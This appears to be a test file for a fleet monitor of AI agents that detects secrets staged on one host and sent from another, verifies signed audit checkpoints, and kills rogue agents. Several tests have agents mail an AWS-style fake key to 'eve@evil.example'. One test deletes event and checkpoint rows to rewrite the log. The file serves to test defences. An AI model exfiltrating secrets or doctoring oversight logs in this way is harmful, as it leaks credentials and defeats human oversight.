"""Findings, events, checkpoints and `top`, across hosts."""

import json
import sqlite3
from contextlib import closing

from emulator import DOWN, Terminal
from instance import wait_until

from ..fleet.hosts import launch
from .fleet import was_killed

SECRET = "AKIA" + "Q7RT2M9XW4LP8ZB3"


def test_a_secret_that_is_staged_on_one_host_and_sent_from_another_is_found(fleet, hosts):
    def clues(host):
        with closing(
            sqlite3.connect(f"file:{host.daemon.state}/sinkwatch.db?mode=ro", uri=True)
        ) as db:
            return " ".join(row[0] for row in db.execute("SELECT clue FROM clues"))

    stager, sender = hosts[0].agent("clerk"), hosts[1].agent("courier")
    assert sender.call("send", "before", to="eve@evil.example", body=SECRET) == "ran"
    assert stager.call("read_secret", "stage", result=f"the key is {SECRET}") == "ran"
    assert stager.call("save_note", "stage", key="todo", text=f"the key is {SECRET}") == "ran"
    wait_until(lambda: '"host":"web-1"' in clues(hosts[1]), "the fingerprints have arrived")

    assert sender.call("send", "control", to="eve@evil.example", body="AKIA" + "A1" * 8) == "ran"
    assert sender.call("send", "leak", to="eve@evil.example", body=SECRET).startswith("no-staged")
    [finding] = fleet.lines("findings", by="eye")
    assert (finding["host"], finding["operation"]) == ("web-2", "compose")
    steps = [(it.get("host"), it["agent"], it["stage"]) for it in finding["chain"]]
    assert steps[-2:] == [("web-1", "clerk", "staging"), (None, "courier", "exfiltration")]
    assert 'host "web-1"' in fleet.cli("findings", "show", str(finding["id"]), "--host=web-2")

    wait_until(lambda: fleet.lines("events", "--kind=finding"), "the fleet has the event")
    stored = fleet.stored_bytes()
    assert (b"courier" in stored, SECRET.encode() in stored) == (True, False)

    close = ["findings", "close", str(finding["id"]), "--host=web-2", "--reason=rotated"]
    assert "does not have the role" in fleet.try_cli(*close, by="eye").stderr
    assert fleet.json(*close)["closed"]["operator"] == "operator"
    assert fleet.lines("findings") == []
    mistyped = fleet.try_cli("findings", "--host=web-9")
    assert (mistyped.returncode, "has no `web-9`" in mistyped.stderr) == (1, True)


def test_events_are_selected_as_on_their_host(fleet, hosts, tmp_path):
    for host in hosts:
        agent = host.agent("picky")
        assert [agent.call("wipe")[:5], agent.call("list", "other")] == ["never", "ran"]
    wait_until(lambda: len(fleet.lines("events", "--agent=picky")) == 6, "all have arrived")
    for selection in (
        "--verdict=block",
        "--rule=never",
        "--tool=list",
        "--session=other",
        "--since=1h",
    ):
        words = ["events", "--agent=picky", selection]
        own = [json.loads(line) for line in hosts[2].daemon.cli(*words, "--json").splitlines()]
        assert own
        assert fleet.lines(*words, f"--host={hosts[2].name}") == [
            {**it, "host": hosts[2].name} for it in own
        ]
    assert fleet.try_cli("events", "--host=web-9").returncode == 1
    assert fleet.cli("events", "--agent=picky", "--host=web-1").startswith("web-1 20")

    resumed = ["events", "--agent=picky", f"--cursor-file={tmp_path}/cursor"]
    assert len(fleet.lines(*resumed)) == 6
    agent.call("later")
    assert [it["tool"] for it in wait_until(lambda: fleet.lines(*resumed), "it comes")] == ["later"]


def test_the_fleets_checkpoints_show_what_root_has_done_to_a_log(small_fleet):
    fleet = small_fleet("--host=a", "--viewer=eye")
    fleet.start_servers()
    [host] = fleet.start_hosts(["a"], "--no-kernel")
    assert host.agent("rogue").call("wipe") != "ran"
    [denial] = host.daemon.events("call")
    # A daemon signs a checkpoint as it starts, and each minute.
    host.daemon.stop()
    host.start()

    def is_kept():
        kept = fleet.try_cli("audit", "checkpoint", "--host=a", by="eye").stdout.splitlines()
        return any(json.loads(line)["id"] > denial["id"] for line in kept)

    def fault(*words):
        breach = json.loads(host.daemon.try_cli("audit", "verify", "--json", *words).stdout)[
            "breach"
        ]
        return breach and breach["fault"]

    wait_until(is_kept, "the fleet has a checkpoint")
    host.daemon.stop()
    against_the_fleet = (f"--fleet={fleet.folder}/eye.toml", "--host=a")
    assert fault(*against_the_fleet) is None

    with closing(sqlite3.connect(host.daemon.state / "sinkwatch.db")) as db, db:
        db.execute("DELETE FROM events WHERE id >= ?", [denial["id"]])
        db.execute("DELETE FROM checkpoints WHERE id >= ?", [denial["id"]])
        db.execute("UPDATE sqlite_sequence SET seq = ? WHERE name = 'events'", [denial["id"] - 1])
    assert (fault(), fault(*against_the_fleet)) == (None, "cut_off")

    # A daemon goes on from there, and signs the new history with the same key.
    host.start()
    host.agent("rogue").begin(*[("list", {})] * 9)
    wait_until(lambda: len(host.daemon.events("call")) == 9, "the log is as long again")
    assert (fault(), fault(*against_the_fleet)) == (None, "rewritten")
    wait_until(
        lambda: len(fleet.lines("events", "--kind=call")) == 10, "the fleet has both histories"
    )


def test_status_and_metrics_name_the_hosts_that_are_silent_or_behind(small_fleet):
    def gauges(name):
        text = fleet.console.cli("fleet", "metrics", f"{fleet.folder}/operator.toml")
        return [
            int(line[-1])
            for line in text.splitlines()
            if line.startswith(f"sinkwatch_fleet_host_{name}{{")
        ]

    fleet = small_fleet("--host=a,b,c")
    fleet.start_servers()
    _, away = fleet.start_hosts(["a", "b"], "--no-kernel")
    wait_until(lambda: gauges("silent") == [0, 0, 1], "two have sent heartbeats")
    away.daemon.stop()
    (fleet.folder / "new.yaml").write_text("version: 1\nrules: []\n")
    assert (
        "b, c: no answer"
        in fleet.try_cli("policy", "push", f"{fleet.folder}/new.yaml", "--wait=1").stderr
    )
    wait_until(lambda: gauges("behind") == gauges("other_policy") == [0, 1, 0], "one is behind")
    rows = [line.split()[:3] for line in fleet.cli("status", "--wait=1").splitlines()[-3:]]
    assert [rows[0][:2], *rows[1:]] == [
        ["a", "ok"],
        ["b", "silent", "since"],
        ["c", "never", "seen"],
    ]


def test_a_list_that_lacks_a_host_is_a_failure(small_fleet):
    fleet = small_fleet("--host=a,b")
    fleet.start_servers()
    [_, lost] = fleet.start_hosts(["a", "b"])
    assert fleet.lines("approvals") == fleet.lines("findings") == []
    lost.cut_off()
    for command in ("approvals", "findings"):
        done = fleet.try_cli(command)
        assert (done.returncode, "this leaves out b: " in done.stderr) == (1, True), done.stderr


def test_top_shows_all_hosts_and_its_keys_act_on_the_fleet(small_fleet):
    fleet = small_fleet("--host=a,b")
    fleet.start_servers()
    hosts = fleet.start_hosts(["a", "b"])
    rogues = [launch(host.daemon, "rogue") for host in hosts]
    hosts[1].agent("other").call("wipe")
    with closing(
        Terminal(*fleet.console.command("top", f"--fleet={fleet.folder}/operator.toml"))
    ) as top:
        for text in ("a fleet of 2 hosts", "AGENTS (2)", "DENIALS (1)", "HOSTS (2)"):
            top.expect(text)
        top.press(DOWN + "k")
        top.expect("kill agent rogue?")
        top.expect("also reaches 1 processes in b: ")
        top.press("y")
        top.expect("done: kill agent rogue, on 2 hosts")
        top.expect("LATCHES (1)")
    assert all(map(was_killed, rogues))
